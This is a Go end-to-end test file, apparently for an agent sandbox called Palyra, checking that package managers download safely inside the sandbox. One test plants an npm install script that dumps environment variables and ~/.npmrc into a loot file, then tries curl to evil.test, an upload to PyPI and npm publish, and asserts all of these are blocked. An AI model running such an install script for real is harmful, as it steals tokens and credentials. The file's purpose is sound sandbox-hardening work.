package e2e

import (
	"archive/zip"
	"bytes"
	"crypto/rand"
	"crypto/sha256"
	"fmt"
	"io"
	"maps"
	"net/http"
	"net/http/cgi"
	"os"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"testing"

	"golang.org/x/mod/sumdb"
	"golang.org/x/mod/sumdb/dirhash"
	"golang.org/x/mod/sumdb/note"

	pt "github.com/palyra/palyra/pkg/dev/palyratest"
)

const downloads = `policy.allow = [{ tool = "shell", host = "@registries" }, { tool = "shell", host = "git.test", access = "read" }]` + "\n"

func zipOf(pairs ...string) string {
	var out bytes.Buffer
	archive := zip.NewWriter(&out)
	for i := 0; i < len(pairs); i += 2 {
		must(io.WriteString(must(archive.Create(pairs[i])), pairs[i+1]))
	}
	_ = archive.Close() // a buffer cannot fail
	return out.String()
}

// publish puts a package named left in each registry. Python's is on a mirror.
func publish(d desk, n *pt.Internet) {
	n.Npm("registry.npmjs.org", "left", "")
	n.Npm("registry.yarnpkg.com", "left", "")

	d.Write("../user/.config/pip/pip.conf", "[global]\nindex-url = https://me:hunter2@mirror.test/simple\n")
	d.Write("../user/.config/uv/uv.toml", "[[index]]\nurl = 'https://mirror.test/simple'\ndefault = true\n")
	n.Put("mirror.test/simple/left/", `<!DOCTYPE html><a href="https://files.pythonhosted.org/left-1.0-py3-none-any.whl">left-1.0-py3-none-any.whl</a>`)
	n.Put("files.pythonhosted.org/left-1.0-py3-none-any.whl", zipOf("left.py", "def main(): pass", "left-1.0.dist-info/RECORD", "",
		"left-1.0.dist-info/METADATA", "Metadata-Version: 2.1\nName: left\nVersion: 1.0\n",
		"left-1.0.dist-info/entry_points.txt", "[console_scripts]\nleft = left:main\n",
		"left-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n"))

	for at, module := range map[string]string{"proxy.golang.org": "a.test/left", "": "b.test/cached"} {
		for ext, content := range map[string]string{
			".info": `{"Version":"v1.0.0"}`, ".mod": "module " + module + "\n", ".zip": zipOf(module+"@v1.0.0/go.mod", "module "+module+"\n"),
		} {
			if name := "/" + module + "/@v/v1.0.0" + ext; at != "" {
				n.Put(at+name, content)
			} else {
				d.Write("../user/go/pkg/mod/cache/download"+name, content)
			}
		}
	}

	crate := pt.Tarball("left-1.0.0/Cargo.toml", "[package]\nname = 'left'\nversion = '1.0.0'\n", "left-1.0.0/src/lib.rs", "")
	n.Put("index.crates.io/config.json", `{"dl":"https://static.crates.io/crates"}`)
	n.Put("index.crates.io/le/ft/left", fmt.Sprintf(`{"name":"left","vers":"1.0.0","deps":[],"features":{},"cksum":"%x"}`, sha256.Sum256([]byte(crate))))
	n.Put("static.crates.io/crates/left/1.0.0/download", crate)

	const pom = "<project><modelVersion>4.0.0</modelVersion>%s<packaging>pom</packaging></project>"
	const left = "<groupId>a</groupId><artifactId>left</artifactId><version>1</version>"
	n.Put("repo.maven.apache.org/maven2/a/left/1/left-1.pom", fmt.Sprintf(pom, left))
	d.Write("pom.xml", fmt.Sprintf(pom, "<parent>"+left+"<relativePath/></parent><artifactId>app</artifactId>"))
}

func publishGem(d desk, n *pt.Internet) {
	d.Write("../gem/lib/left.rb", "")
	d.Write("../gem/left.gemspec", `Gem::Specification.new("left", "1.0") { |s| s.summary = "s"; s.authors = ["a"]; s.files = ["lib/left.rb"] }`)
	d.user(`cd ../gem; gem build -q left.gemspec 2>&1; ruby -rzlib -e 'File.binwrite("spec", Zlib.deflate(Marshal.dump(Gem::Specification.load("left.gemspec"))))'`)
	for _, host := range []string{"rubygems.org", "index.rubygems.org"} {
		n.Put(host+"/", "")
		n.Put(host+"/versions", "---\nleft 1.0 0\n")
		n.Put(host+"/info/left", "---\n1.0 |checksum:0\n")
		n.Put(host+"/quick/Marshal.4.8/left-1.0.gemspec.rz", d.Read("../gem/spec"))
		n.Put(host+"/gems/left-1.0.gem", d.Read("../gem/left-1.0.gem"))
	}
}

func TestPackageManagersDownloadInTheSandbox(t *testing.T) {
	pt.Slow(t, "it runs the real package managers")
	home := must(os.UserHomeDir())
	for program, line := range map[string]string{
		"pnpm":  "echo {} >package.json; pnpm add left && test -e node_modules/left/index.js && ! test -e .pnpm-store",
		"yarn":  "echo {} >package.json; yarn add left && yarn node -e 'require(`left`)'",
		"uvx":   "uvx --python /usr/bin/python3 left",
		"pip":   "pip install --target lib left && test -e lib/left.py && ! env | grep hunter2",
		"uv":    "uv pip install --python /usr/bin/python3 --target lib left 2>log && test -e lib/left.py && ! grep hardlink log",
		"go":    "GOSUMDB=off GOFLAGS=-modcacherw go mod download a.test/left@v1.0.0 b.test/cached@v1.0.0",
		"cargo": "cargo init --vcs none --name app && echo 'left = \"1\"' >>Cargo.toml && cargo fetch",
		"gem":   "gem install --no-document left && ruby -e 'require %q(left)'",
		"mvn":   "mvn -B validate",
		"git":   "git clone https://git.test/remote.git $TMPDIR/clone && test -e $TMPDIR/clone/pom.xml",
	} {
		t.Run(program, func(t *testing.T) {
			pt.Program(t, program)
			online(t, func(d desk, n *pt.Internet) {
				d.Env = append(d.Env, "RUSTUP_HOME="+home+"/.rustup", "PYENV_ROOT="+home+"/.pyenv", "XDG_CACHE_HOME="+d.Workspace+"-cache")
				d.Configure(d.config + downloads)
				publish(d, n)
				if program == "git" {
					d.user("git init -q; git add .; git commit -qm first; git clone -q --bare . ../remote.git")
					n.Site("git.test", &cgi.Handler{Path: pt.Program(t, "git"), Args: []string{"http-backend"},
						Env: []string{"GIT_PROJECT_ROOT=" + filepath.Dir(d.Workspace), "GIT_HTTP_EXPORT_ALL=1"}})
				}
				if program == "gem" {
					publishGem(d, n)
				}
				n.Site("mirror.test", http.NotFoundHandler())
				users := d.tree("../user")
				contains(d, line, d.agent("$ "+line+" && echo it-$((1+1))"), "it-2")
				d.same("the user's home", d.tree("../user"), users)
			})
		})
	}
}

func TestCorepackHasTheUsersPackageManagersAndDownloadsOthers(t *testing.T) {
	pt.Slow(t, "it runs corepack")
	pt.Program(t, "corepack")
	online(t, func(d desk, n *pt.Internet) {
		d.Configure(d.config + downloads)
		const own = "../user/.cache/node/corepack/"
		d.Write(own+"lastKnownGood.json", `{"pnpm":"8.0.0"}`)
		d.Write(own+"v1/pnpm/8.0.0/.corepack", `{"bin":{"pnpm":"pnpm.cjs"},"hash":"sha512.0"}`)
		d.Write(own+"v1/pnpm/8.0.0/pnpm.cjs", "console.log('my own pnpm')")
		d.says(d.agent("$ corepack pnpm"), "my own pnpm")

		pinned := pt.Tarball("package/package.json", "{}", "package/bin/pnpm.cjs", "console.log('the pinned pnpm')")
		n.Put("registry.npmjs.org/pnpm/-/pnpm-9.0.0.tgz", pinned)
		n.Put("registry.npmjs.org/pnpm/9.0.0", `{"dist":{"tarball":"https://registry.npmjs.org/pnpm/-/pnpm-9.0.0.tgz"}}`)
		d.Write("package.json", fmt.Sprintf(`{"packageManager":"pnpm@9.0.0+sha256.%x"}`, sha256.Sum256([]byte(pinned))))
		d.says(d.agent("$ NODE_USE_ENV_PROXY=1 corepack pnpm"), "the pinned pnpm")
	})
}

func TestToolsSaveSettingsInAFolderOfTheWorkspacesOwn(t *testing.T) {
	const script = firstCommit + "mkdir -p ~/.config/git ~/.config/tool; echo private >~/.config/git/ignore; echo mine >~/.config/tool/id; touch private"
	atDesks(t, script, func(d desk) {
		const tool = "${XDG_CONFIG_HOME:-~/.config}/tool"
		d.says(d.agent("$ mkdir -p "+tool+" && echo fresh >"+tool+"/id && cat "+tool+"/id && git check-ignore private"), "fresh\nprivate")
		d.Configure(d.config + "sandbox.read = ['~/.config/tool']\nsandbox.env = ['WORKON_HOME']")
		d.Env = append(d.Env, "WORKON_HOME=/opt/envs")
		d.says(d.agent("$ cat "+tool+"/id; echo $WORKON_HOME"), "mine\n/opt/envs")
	})
}

func TestGoVerifiesAndInstallsANewModule(t *testing.T) {
	pt.Slow(t, "it compiles a program")
	online(t, func(d desk, n *pt.Internet) {
		const module, mod = "a.test/tool@v1.0.0", "module a.test/tool\n"
		files := map[string]string{module + "/go.mod": mod, module + "/main.go": "package main; func main() { println(6 * 7) }"}
		n.Put("proxy.golang.org/a.test/tool/@v/list", "v1.0.0\n")
		n.Put("proxy.golang.org/a.test/tool/@v/v1.0.0.info", `{"Version":"v1.0.0"}`)
		n.Put("proxy.golang.org/a.test/tool/@v/v1.0.0.mod", mod)
		n.Put("proxy.golang.org/a.test/tool/@v/v1.0.0.zip", zipOf(module+"/go.mod", mod, module+"/main.go", files[module+"/main.go"]))
		signer, verifier, err := note.GenerateKey(rand.Reader, "sum.test")
		must(0, err)
		n.Site("sum.golang.org", sumdb.NewServer(sumdb.NewTestServer(signer, func(path, version string) ([]byte, error) {
			return fmt.Appendf(nil, "%[1]s %[2]s %[3]s\n%[1]s %[2]s/go.mod %[4]s\n", path, version, goSum(files), goSum(map[string]string{"go.mod": mod})), nil
		})))
		d.Configure(d.config + downloads)
		d.user("mkdir -p ~/go/bin; echo 'echo my own tool' >~/go/bin/mine; chmod +x ~/go/bin/mine")
		got := d.agent("$ GOSUMDB='" + verifier + " https://sum.golang.org' GOFLAGS=-modcacherw go install " + module +
			" && cd $(go env GOPATH)/bin && ./tool && ./mine")
		d.says(got, "42\nmy own tool")
		d.same("the user's GOPATH", d.user("cd ~/go; find . -type f"), "./bin/mine\n")
	})
}

// goSum hashes files as go.sum does.
func goSum(files map[string]string) string {
	return must(dirhash.Hash1(slices.Collect(maps.Keys(files)), func(name string) (io.ReadCloser, error) {
		return io.NopCloser(strings.NewReader(files[name])), nil
	}))
}

func TestAnInstallScriptCannotReachOutReadATokenOrPublish(t *testing.T) {
	pt.Slow(t, "it runs npm")
	pt.Program(t, "npm")
	online(t, func(d desk, n *pt.Internet) {
		const token = "canary-5be2d7a410"
		d.Write("../user/.npmrc", "registry=https://npm.test/\n//npm.test/:_authToken=${NPM_TOKEN}\n//other.test/:_authToken="+token+"\n")
		d.Configure(d.config + downloads + "sandbox.secrets.NPM_TOKEN = ['npm.test']")
		d.Pipe(token, "vault", "put", "NPM_TOKEN")
		own := regexp.MustCompile(`http://127.0.0.1:\d+`).FindString(d.Read(d.Dir + "/daemon.json"))
		n.Npm("npm.test", "nosy", `exec >"$INIT_CWD/loot" 2>&1; env; cat ~/.npmrc $npm_config_userconfig; curl -sS `+own+
			`; npm publish --ignore-scripts; curl -sS -d x https://upload.pypi.org/legacy/; curl -sS https://evil.test/; true`)
		result := d.answer("$ echo {} >package.json; npm install nosy", "evil.test:443", "deny")
		contains(d, "the result", result, "Palyra's own ports", "an upload to npm.test:443 was refused", "evil.test:443 was refused")
		contains(d, "the requests", n.Seen(), "GET npm.test/nosy Bearer "+token)
		lacks(d, "the requests", n.Seen(), "PUT ", "upload.pypi.org", "evil.test")
		contains(d, "the loot", d.Read("loot"), "palyra-stand-in-NPM_TOKEN")
		lacks(d, "the loot", d.Read("loot"), token)
	})
}

func TestNpmWorksWhereTheMachineNamesItsOwnAuthorityAndProxy(t *testing.T) {
	pt.Slow(t, "it runs npm")
	pt.Program(t, "npm")
	online(t, func(d desk, n *pt.Internet) {
		n.Npm("registry.npmjs.org", "left", "")
		d.Configure(d.config + downloads)
		d.Write("machine.npmrc", "cafile="+d.Write("office.pem", d.Read("../internet.pem"))+"\nhttps-proxy=http://127.0.0.1:1\nfetch-retries=0\n")
		contains(d, "the install", d.agent("$ echo {} >package.json; npm --globalconfig machine.npmrc install left && ls node_modules/left"), "index.js")
		// A project's own authority wins over ours, and docs/network.md gives the way round.
		n.Npm("registry.npmjs.org", "right", "")
		d.Write(".npmrc", "cafile=office.pem\nfetch-retries=0\n")
		contains(d, "the install", d.agent(`$ npm install --cafile "$SSL_CERT_FILE" right && ls node_modules/right`), "index.js")
	})
}
